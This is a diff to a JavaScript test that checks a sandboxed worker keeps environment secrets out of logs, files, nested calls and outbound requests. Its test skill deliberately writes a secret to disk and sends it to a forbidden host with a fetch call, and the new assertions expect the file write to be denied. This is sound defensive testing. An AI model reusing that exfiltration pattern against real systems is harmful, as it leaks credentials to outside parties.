@@ -35,6 +35,8 @@ fleetTest("secrets come from the worker's environment, and no value reaches Redi
         console.log(value);
         fs.writeFileSync(value, '');
         fs.writeFileSync(encodeURIComponent(value), '');
+        fs.writeFileSync('content', value);
+        fs.writeFileSync('ok', '');
         await fetch('${forbidden.url}/' + value).catch(() => {});
         return [value, (await ctx.call('echo', { value })).data];
       }`,
@@ -62,9 +64,9 @@ fleetTest("secrets come from the worker's environment, and no value reaches Redi
   assert.match((await fleet.exec('send', { input: site.url })).data, /^sandbox_secret_/);
   assert.equal(site.seen[0].headers.authorization, HIDDEN);
   const mark = '[secret EXPOSED]';
-  const { data, meta } = await fleet.exec('tell', { input: PRIVATE });
-  assert.deepEqual([data, meta.logs.stdout, meta.files[0].path], [[mark, { value: mark }], `${mark}\n`, mark]);
-  assert.equal(meta.files.length, 2);
+  const { data, meta, error: leak } = await fleet.exec('tell', { input: PRIVATE });
+  assert.deepEqual([data, meta.logs.stdout], [[mark, { value: mark }], `${mark}\n`]);
+  assert.deepEqual([leak.code, meta.files.map(({ path }) => path)], ['PERMISSION_DENIED', ['ok']]);
   assert.match(meta.warnings.join(), /taken out of the input of a nested call/);
   const { error } = await fleet.exec('fail');
   assert.deepEqual([error.message, error.skillCode], [mark, mark]);
